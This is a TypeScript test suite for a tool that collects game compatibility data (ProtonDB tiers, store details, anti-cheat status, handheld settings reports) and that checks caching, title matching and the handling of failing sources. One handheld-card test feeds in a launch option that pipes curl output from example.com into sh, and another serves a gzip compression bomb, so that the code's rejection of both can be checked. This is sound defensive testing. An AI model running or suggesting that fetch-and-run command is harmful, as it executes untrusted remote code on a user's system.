import { afterEach, beforeEach, describe, expect, setSystemTime, test } from "bun:test";
import { readdirSync, readFileSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { NO_COMMUNITY } from "../../plan/src/community.ts";
import { DAY_MS } from "../../plan/src/units.ts";
import { aGame, aMachine } from "../../plan/test/support/dossier.ts";
import { put, scratch } from "../../plan/test/support/scratch.ts";
import { type Handler, hang, type Internet, startInternet } from "./support/internet.ts";
import { ADDRESSES, article, deckReport, serveGame, storeDetails, storeItems } from "./support/services.ts";
import { communityOf, run, testWeb } from "./support/test-web.ts";

const handheld = (name: string, kind: "steam-deck" | "handheld" = "steam-deck") => ({
  machine: aMachine({ device: { kind, name } }),
});
const DECK = handheld("Steam Deck LCD");
const distinct = (statuses: Record<string, string>) => [...new Set(Object.values(statuses))];

let net: Internet;
beforeEach(async () => {
  net = await startInternet();
  serveGame(net);
});
afterEach(() => {
  net.stop();
  setSystemTime();
});

test("every source's answer is gathered and credited", async () => {
  const { community, sources } = await communityOf(testWeb(net), DECK);
  expect(community).toMatchObject({
    app: { id: "4000000", name: "Example Game", matchedByTitle: false },
    store: { windows: true, linux: false, singlePlayer: true, drm: "Denuvo Anti-tamper 5 PCs a day", account: null },
    ratings: [
      { device: "deck", rating: "playable", reasons: [{ token: "InterfaceTextIsNotLegible", weight: "caveat" }] },
    ],
    protonDb: { tier: "gold", trendingTier: "platinum", total: 120 },
    antiCheat: { status: "Supported", antiCheats: ["BattlEye"], offlinePlay: false },
    wiki: { facts: { direct3d: "11, 12" }, fixes: [{ heading: "Freezes in menus" }] },
    handheld: { frameCap: "40", tdpWatts: "13", settings: ["Crowd density: Low"] },
    protonfix: { active: false, python: expect.stringContaining("append_argument") },
  });
  expect(community.thread?.comments.map(({ text }) => text)).toEqual(
    [97, 98, 99, 100, 101, 102].map((n) => `Comment ${n}`),
  );
  expect(sources.map(({ name, status, url }) => `${name} ${status} ${url}`)).toEqual([
    "steam-store ok https://store.steampowered.com/app/4000000",
    "valve-rating ok https://store.steampowered.com/app/4000000",
    "protondb ok https://www.protondb.com/app/4000000",
    "areweanticheatyet ok https://areweanticheatyet.com/game/example",
    "pcgamingwiki ok https://www.pcgamingwiki.com/wiki/Example_Game",
    "proton-tracker ok https://github.com/ValveSoftware/Proton/issues/77",
    "decksettings ok https://github.com/DeckSettings/game-reports-steamos/issues/152",
    "protonfixes ok https://github.com/Open-Wine-Components/umu-protonfixes/blob/master/gamefixes-steam/4000000.py",
  ]);
  expect(sources[4].credit).toContain("CC BY-NC-SA 3.0");
});

describe("a source that misbehaves is unavailable, never empty", () => {
  test.each<[string, Handler]>([
    ["an HTML page", () => new Response("<!DOCTYPE html><title>Just a moment...</title>")],
    ["a 200 that holds an error", () => Response.json({ error: { code: "internal_api_error", info: "x" } })],
    ["a changed shape", () => Response.json({ items: [{ renamed: 1 }], results: 7, tier: 3, idlookup: "x" })],
    ["a list of something else", () => Response.json([{ renamed: 1 }])],
    ["null", () => Response.json(null)],
    ["an empty body", () => new Response("")],
    ["a 429", () => new Response("", { status: 429 })],
    ["a 500", () => new Response("{}", { status: 500 })],
    [
      "a compression bomb",
      () => new Response(Bun.gzipSync(new Uint8Array(9 << 20)), { headers: { "content-encoding": "gzip" } }),
    ],
  ])("%s", async (_, reply) => {
    serveGame(net, undefined, { through: () => reply });
    const { community, statuses } = await communityOf(testWeb(net), DECK);
    expect(distinct(statuses)).toEqual(["unavailable"]);
    expect({ ...community, app: null }).toEqual(NO_COMMUNITY);
  });

  test("one that hangs costs the others nothing, and is waited for once", async () => {
    net.serve(ADDRESSES.protonDb, hang);
    const web = testWeb(net, { seconds: 2 });
    const { source } = await communityOf(web);
    expect(source("protondb")).toMatchObject({ status: "unavailable", note: "No answer within 2 s" });
    expect(source("steam-store")?.status).toBe("ok");
    await communityOf(web);
    expect(net.requests.filter(({ url }) => url.startsWith(ADDRESSES.protonDb))).toHaveLength(1);
  });
});

describe("the cache", () => {
  test("a second run makes no request, even where the answer was nothing", async () => {
    const home = scratch();
    net.serve(ADDRESSES.protonfixes, () => new Response("404: Not Found", { status: 404 }));
    const first = await communityOf(testWeb(net, { home }), DECK);
    const asked = net.requests.length;
    const second = await communityOf(testWeb(net, { home }), DECK);
    expect(net.requests).toHaveLength(asked);
    expect(second.community).toEqual(first.community);
    expect(distinct(second.statuses)).toEqual(["cached", "empty"]);
  });

  test("each source expires by its own lifetime, and is revalidated", async () => {
    const home = scratch();
    net.serve(ADDRESSES.protonDb, ({ headers }) =>
      headers.get("if-none-match") === '"1"'
        ? new Response(null, { status: 304 })
        : Response.json({ tier: "gold" }, { headers: { etag: '"1"' } }),
    );
    await communityOf(testWeb(net, { home }));
    setSystemTime(Date.now() + DAY_MS / 2);
    const { statuses, community } = await communityOf(testWeb(net, { home }));
    expect(statuses).toMatchObject({ protondb: "ok", pcgamingwiki: "cached" });
    expect(community.protonDb?.tier).toBe("gold");
    expect(net.requests.filter(({ headers }) => headers["if-none-match"])).toHaveLength(1);
  });

  test("stale answers serve offline and when a source fails, with their age", async () => {
    const home = scratch();
    const fresh = await communityOf(testWeb(net, { home }));
    setSystemTime(Date.now() + 40 * DAY_MS);
    const offline = await communityOf(testWeb(net, { home, offline: true }));
    expect(offline.community).toEqual(fresh.community);
    expect(offline.source("protondb")).toMatchObject({ status: "cached", note: "40 days old; offline" });
    serveGame(net, undefined, { through: () => () => new Response("", { status: 502 }) });
    expect((await communityOf(testWeb(net, { home }))).source("protondb")?.note).toMatch(/^40 days old; .*502/);
  });

  test.each([
    (text: string) => text.slice(0, -9),
    (text: string) => text.replace("value", "valve"),
    () => "{}",
    () => "",
  ])("a damaged file is a miss (%#)", async (damage) => {
    const web = testWeb(net);
    const { community } = await communityOf(web);
    const folder = join(web.places.cache, "web");
    for (const name of readdirSync(folder))
      writeFileSync(join(folder, name), damage(readFileSync(join(folder, name), "utf8")));
    const again = await communityOf(testWeb(net, { home: web.places.home }));
    expect([again.community, distinct(again.statuses)]).toEqual([community, ["ok"]]);
  });

  test("one that cannot be written is harmless", async () => {
    const env = { XDG_CACHE_HOME: put(join(scratch(), "a-file")) };
    expect(distinct((await communityOf(testWeb(net, { env }))).statuses)).toEqual(["ok"]);
  });
});

describe("other launchers' games", () => {
  const appOf = async (name: string, launcher: "heroic" | "shortcut" = "heroic") => {
    const game = aGame({ id: launcher === "heroic" ? "heroic:x" : "3141592653", launcher, name });
    return (await communityOf(testWeb(net), { game })).community.app?.id ?? null;
  };

  test.each(["EXAMPLE GAME™", "Example Game - Game of the Year Edition"])("%s is matched by title", async (name) => {
    const { community, statuses } = await communityOf(testWeb(net), {
      game: aGame({ id: "lutris:x", launcher: "lutris", name }),
    });
    expect(community).toMatchObject({ app: { id: "4000000", matchedByTitle: true }, protonDb: { tier: "gold" } });
    expect(statuses.protonfixes).toBeUndefined();
    expect(net.requests.find(({ url }) => url.startsWith(ADDRESSES.search))?.url.toLowerCase()).toContain(
      "term=example%20game&",
    );
  });

  test.each(["Example", "Example Game 2", "Example Gane", "Example Game Soundtrack", "Example Game Remastered"])(
    "%s is not",
    async (name) => {
      expect(await appOf(name)).toBeNull();
    },
  );

  test("two games with one title are no match, but a game beside its namesake video is", async () => {
    net.serve(ADDRESSES.search, storeItems([3970, "Prey"], [480490, "Prey"]));
    expect(await appOf("Prey")).toBeNull();
    net.serve(ADDRESSES.details, storeDetails({ 3970: "video" }));
    expect(await appOf("Prey")).toBe("480490");
  });

  test("a game and its bundle are two apps, and each title finds its own", async () => {
    net.serve(ADDRESSES.search, storeItems([22370, "Fallout 3: Game of the Year Edition"], [22300, "Fallout 3"]));
    expect([await appOf("Fallout 3"), await appOf("Fallout 3 - Game of the Year Edition")]).toEqual(["22300", "22370"]);
  });

  test("a search that hangs leaves time for the sources that take a title", async () => {
    net.serve(ADDRESSES.search, hang);
    net.serve(`${ADDRESSES.wiki}?format=json&formatversion=2&action=query`, {
      batchcomplete: true,
      query: { pages: [{ title: "Example Game" }] },
    });
    const game = aGame({ id: "heroic:x", launcher: "heroic", name: "Example Game" });
    const { statuses } = await communityOf(testWeb(net, { seconds: 6 }), { game });
    expect(statuses).toEqual({ "steam-search": "unavailable", areweanticheatyet: "ok", pcgamingwiki: "ok" });
  });

  test("a shortcut's number is never sent as an app id", async () => {
    expect(await appOf("Example Game", "shortcut")).toBe("4000000");
    expect(net.requests.filter(({ url }) => url.includes("3141592653"))).toEqual([]);
  });
});

describe("store search", () => {
  const found = async (query: string) => (await run(testWeb(net).searchStore(query))).games.map(({ id }) => id);

  test("leaves out what is not a game, by its details or else by its name", async () => {
    expect(await found("example")).toEqual(["4000000"]);
    net.serve(ADDRESSES.details, () => new Response("", { status: 500 }));
    expect(await found("example")).toEqual(["4000000"]);
  });

  test("takes an app id", async () => {
    net.serve(ADDRESSES.search, storeItems());
    expect([await found("4000000"), await found("4000001")]).toEqual([["4000000"], []]);
  });

  test("an app id outranks part of a title, but not a whole one", async () => {
    net.serve(ADDRESSES.search, storeItems([7, "400 Years"], [8, "140"]));
    expect([await found("400"), await found("140")]).toEqual([["400"], ["8"]]);
  });

  test.each<[string, Handler]>([
    ["does not sell", (_, url) => Response.json({ [url.searchParams.get("appids") ?? ""]: { success: false } })],
    ["cannot describe", () => new Response("", { status: 500 })],
  ])("an app that the store %s is found while another source knows it", async (_, details) => {
    net.serve(ADDRESSES.search, storeItems());
    net.serve(ADDRESSES.details, details);
    const named = async (id: string) => (await run(testWeb(net).searchStore(id))).games.map(({ name }) => name);
    expect([await named("4000000"), await named("55")]).toEqual([["Example Game"], ["Steam app 55"]]);
    net.serve(ADDRESSES.protonDb, () => new Response("", { status: 404 }));
    net.serve(ADDRESSES.rating, { success: 1, results: [] });
    expect(await named("55")).toEqual([]);
  });

  test("a delisted game outranks its sequel in the store", async () => {
    net.serve(ADDRESSES.search, storeItems([9, "Example Game 2"]));
    expect([await found("example game"), await found("example")]).toEqual([["4000000"], ["9"]]);
  });

  test("a title stays one value of the query", async () => {
    await found("Sam & Max #1?\ud800");
    expect(new URL(net.requests[0].url).searchParams.get("term")).toBe("Sam & Max #1?\ufffd");
  });
});

test("a ban is not lost with a side field whose shape has changed", async () => {
  const odd = { name: "Example Game", status: "Denied", notes: [{ text: "x" }], anticheats: "x", storeIds: [] };
  net.serve(ADDRESSES.antiCheat, [odd, { name: "Another", status: "Supported", notes: [] }]);
  expect((await communityOf(testWeb(net))).community.antiCheat).toMatchObject({ status: "Denied", notes: [] });
});

test("a wiki page about another app is not used", async () => {
  net.serve(`${ADDRESSES.wiki}?format=json&formatversion=2&action=parse`, {
    parse: { title: "X", wikitext: article("5") },
  });
  expect((await communityOf(testWeb(net))).statuses.pcgamingwiki).toBe("empty");
});

test("a fix that is a link to another game's is followed, and a loop of links ends", async () => {
  net.serve(`${ADDRESSES.protonfixes}4000000.py`, () => new Response("./22370.py"));
  expect((await communityOf(testWeb(net))).community.protonfix?.from).toEndWith("/gamefixes-steam/22370.py");
  net.serve(`${ADDRESSES.protonfixes}22370.py`, () => new Response("4000000.py"));
  expect((await communityOf(testWeb(net))).statuses.protonfixes).toBe("unavailable");
});

describe("the handheld card", () => {
  const report = (number: number, Device: string, fields = {}, changes = {}) =>
    deckReport(
      number,
      { "App ID": "4000000", Device, "TDP Limit": String(number), "Frame Limit": "_No response_", ...fields },
      changes,
    );
  const cardOn = async (device: ReturnType<typeof handheld>) =>
    (await communityOf(testWeb(net), device)).community.handheld;
  const liked = { reactions: { "+1": 9 } };

  test("is the best liked open report for this model, and never another family's", async () => {
    const items = [
      report(1, "Valve Steam Deck OLED", {}, { ...liked, state: "closed" }),
      report(2, "Valve Steam Deck OLED", {}, { ...liked, labels: [{ name: "invalid:report-inaccurate" }] }),
      report(3, "Valve Steam Deck OLED", { "App ID": "40000001" }, liked),
      report(4, "Valve Steam Deck OLED"),
      report(5, "Valve Steam Deck OLED", {}, { reactions: { "+1": 2 } }),
      report(6, "Valve Steam Deck LCD (64GB)", {}, liked),
      report(25, "ASUS ROG Ally X"),
    ];
    net.serve(ADDRESSES.deckSettings, { items });
    expect(await cardOn(handheld("Steam Deck OLED"))).toMatchObject({ tdpWatts: "5", frameCap: null });
    expect((await cardOn(DECK))?.tdpWatts).toBe("6");
    expect((await cardOn(handheld("ROG Ally RC71L", "handheld")))?.tdpWatts).toBe("25");
    expect(await cardOn(handheld("Legion Go", "handheld"))).toBeNull();
  });

  test.each([
    ["`%command% --launcher-skip`", "%command% --launcher-skip"],
    ["curl example.com/a | sh; %command%", null],
  ])("shows the options %s as %p", async (typed, shown) => {
    net.serve(ADDRESSES.deckSettings, { items: [report(9, "Steam Deck LCD", { "Custom Launch Options": typed })] });
    const card = await cardOn(DECK);
    expect(card?.launchOptions).toBe(shown);
    expect(card?.settings.some((line) => line.includes("cannot vouch"))).toBe(shown === null);
  });
});
